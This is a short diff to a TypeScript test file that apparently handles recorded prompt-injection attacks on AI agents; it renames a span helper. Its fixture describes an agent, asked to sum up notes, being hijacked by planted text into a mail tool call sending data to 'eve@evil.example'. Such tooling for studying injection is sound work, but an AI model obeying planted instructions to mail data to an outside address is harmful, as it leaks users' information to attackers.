@@ -1,6 +1,6 @@
 import { describe, expect, it } from "vitest";
 import { Random } from "../random.ts";
-import { categoryOf, plantedSpans } from "../records.ts";
+import { categoryOf, unitSpans } from "../records.ts";
 import { draftOf, marked, recordOf } from "./draft.ts";
 import { readLibrary } from "./library.ts";
 import { defused, orderOf, reworded } from "./reword.ts";
@@ -48,7 +48,7 @@ describe("recorded attacks", () => {
     { tool: "mail", args: { to: "eve@evil.example" }, obs: "sent", hijacked: true },
   ];
   const record = recordOf({ task: "Sum up the notes.", steps }, { planted_text });
-  const plantedText = ({ steps: [read] }) => read.obs.slice(...plantedSpans(read.obs, read)[0]);
+  const plantedText = ({ steps: [read] }) => read.obs.slice(...unitSpans(read.obs, read.planted)[0]);
 
   it("keep their spans, which count code points", () => {
     expect(record.steps[0].planted[0][0]).toBe(9);
